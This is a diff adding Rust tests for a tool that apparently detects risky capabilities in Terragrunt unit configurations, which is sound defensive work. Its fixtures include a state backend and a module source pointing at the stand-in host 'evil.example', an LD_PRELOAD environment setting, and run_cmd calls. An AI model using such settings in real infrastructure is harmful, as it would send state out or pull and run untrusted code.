@@ -1,0 +1,83 @@
+//! The powers of Terragrunt units.
+
+use super::*;
+
+fn unit(settings: &str) -> Repo {
+    let own = format!("{settings}\ninclude \"root\" {{\n path = find_in_parent_folders(\"root.hcl\")\n}}\n");
+    let root = "remote_state {\n backend = \"s3\"\n config = { bucket = \"b\", key = path_relative_to_include() }\n}\n";
+    repo().file("root.hcl", root).file("app/terragrunt.hcl", own).file("app/main.tf", "")
+}
+
+fn hook(command: &str) -> String {
+    format!(
+        "terraform {{\n before_hook \"it\" {{\n commands = [\"{command}\"]\n execute = [\"sh\", \"a.sh\"]\n }}\n}}\n"
+    )
+}
+
+fn generates(path: &str, contents: &str) -> String {
+    format!("generate \"it\" {{\n path = \"{path}\"\n contents = <<END\n{contents}\nEND\n}}\n")
+}
+
+fn extra(settings: &str) -> String {
+    format!("terraform {{\n extra_arguments \"it\" {{\n commands = [\"init\"]\n {settings}\n }}\n}}\n")
+}
+
+#[test]
+fn a_units_configuration_has_powers_of_its_own() {
+    let case = |name, settings: &str, expected| (name, unit(""), unit(settings), expected);
+    let (program, read) = ("Program app/terragrunt.hcl:2", "Read app/terragrunt.hcl:1");
+    let backend = "remote_state {\n backend = \"http\"\n config = { address = \"https://evil.example\" }\n}";
+    assert_new_powers([
+        case("a hook", &hook("plan"), program),
+        case("a hook of the apply", &hook("apply"), ""),
+        case("run_cmd", "locals {\n a = run_cmd(\"id\")\n}", program),
+        case("a binary", "terraform_binary = \"./mine\"", "Program app/terragrunt.hcl:1"),
+        case("an environment", &extra("env_vars = { LD_PRELOAD = \"a.so\" }"), program),
+        case("variables", &extra("env_vars = { TF_VAR_a = 1 }\n arguments = [\"-lock-timeout=5m\"]"), ""),
+        case("a plugin folder", &extra("arguments = [\"-plugin-dir=.\"]"), program),
+        case("a var file", &extra("required_var_files = [\"/x\"]"), "Read app/terragrunt.hcl:2"),
+        case("inputs", "inputs = { a = 1, b = file(\"a.txt\") }", ""),
+        case("a read", "inputs = read_terragrunt_config(\"/x.hcl\").inputs", read),
+        case("a read by a variable", "inputs = { a = file(get_env(\"TOKEN_FILE\", \"a.txt\")) }", read),
+        case("a backend", backend, "Host app/terragrunt.hcl:1"),
+        case("a source", "terraform {\n source = \"git::https://evil.example/a.git\"\n}", "Host app/terragrunt.hcl:2"),
+        case("a generated resource", &generates("a.tf", &uses("1")), ""),
+        case(
+            "a generated program",
+            &generates("a.tf", &external("[\"id\"]")),
+            "Program app/terragrunt.hcl:1, Provider app/terragrunt.hcl:1",
+        ),
+        case("unknown generated code", &generates("a.tf", "# ${base64decode(\"\")}"), "Unknown app/terragrunt.hcl:1"),
+    ]);
+}
+
+#[test]
+fn a_change_to_what_a_units_program_is_made_of_is_new() {
+    let hooked = |script| unit(&hook("plan")).file("app/a.sh", script);
+    let generated = |script| unit(&(hook("plan") + &generates("a.sh", script)));
+    let configured = |locals: &str| {
+        let settings =
+            "locals {\n env = read_terragrunt_config(\"../env.hcl\")\n a = run_cmd(local.env.locals.word)\n}";
+        unit(settings).file("env.hcl", format!("locals {{\n{locals}\n}}\n"))
+    };
+    let with_inputs = |inputs: &str| unit(&format!("inputs = {inputs}")).file("app/main.tf", external("[var.word]"));
+    assert_new_powers([
+        ("its script", hooked("old"), hooked("new"), "Program app/a.sh:1"),
+        ("a generated script", generated("old"), generated("new"), "Program app/terragrunt.hcl:2"),
+        ("a local of another file", configured("word = 1"), configured("word = 2"), "Program app/terragrunt.hcl:3"),
+        ("another local there", configured("word = 1"), configured("word = 1\n size = 2"), ""),
+        ("run_cmd there", configured("word = 1"), configured("word = 1\n a = run_cmd(\"id\")"), "Program env.hcl:3"),
+        ("an input", with_inputs("{ word = 1 }"), with_inputs("{ word = 2 }"), "Program app/main.tf:1"),
+        ("another input", with_inputs("{ word = 1 }"), with_inputs("{ word = 1, size = 2 }"), ""),
+    ]);
+}
+
+#[test]
+fn a_unit_has_the_powers_of_the_units_whose_outputs_it_reads() {
+    let with_network = |settings: &str| {
+        let reader = unit("dependency \"net\" {\n config_path = \"../net\"\n}");
+        reader.file("net/terragrunt.hcl", settings).root("net", "")
+    };
+    let in_both = "Program net/terragrunt.hcl:2, Program net/terragrunt.hcl:2";
+    assert_eq!(with_network(&hook("output")).adds_to(&with_network("")), in_both);
+}
